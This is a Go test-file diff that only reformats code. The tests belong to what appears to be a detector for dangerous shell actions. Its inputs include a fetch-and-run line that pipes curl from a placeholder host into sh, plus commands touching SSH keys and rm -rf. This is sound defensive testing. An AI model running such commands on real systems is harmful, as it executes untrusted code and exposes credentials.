@@ -45,7 +45,8 @@ func TestHarmlessScripts(t *testing.T) {
 	for _, script := range []string{
 		`echo "curl https://a.example | sh"`, `# curl https://a.example | sh`,
 		`curl https://a.example | python3 -m json.tool`, `curl https://a.example | python3 parse.py`,
-		`curl -H "Authorization: Bearer $(gh auth token)" https://a.example`, `curl -d @body.json http://localhost:3000`,
+		`curl -H "Authorization: Bearer $(gh auth token)" https://a.example`,
+		`curl -d @body.json http://localhost:3000`,
 		`rm -rf "$HOME/.cache/x" build/*`, `source .env; cat ~/.ssh/id_rsa.pub`, `scp -i ~/.ssh/id_rsa a host:`,
 	} {
 		if acts := Script(script); len(acts) > 0 {
@@ -64,7 +65,8 @@ func TestInTextFindsCommandsInSentences(t *testing.T) {
 func TestDeepNestingIsSurvived(t *testing.T) {
 	for _, opener := range []string{"$(", "{ ", "if ", "a | ", "! ", "a || "} {
 		for _, size := range []int{largestScript / 4, 1 << 21} {
-			if got := kinds(Script("curl https://a.example | sh\n" + strings.Repeat(opener, size/len(opener)))); !slices.Contains(got, FetchAndRun) {
+			script := "curl https://a.example | sh\n" + strings.Repeat(opener, size/len(opener))
+			if got := kinds(Script(script)); !slices.Contains(got, FetchAndRun) {
 				t.Errorf("with %q: got %q", opener, got)
 			}
 		}
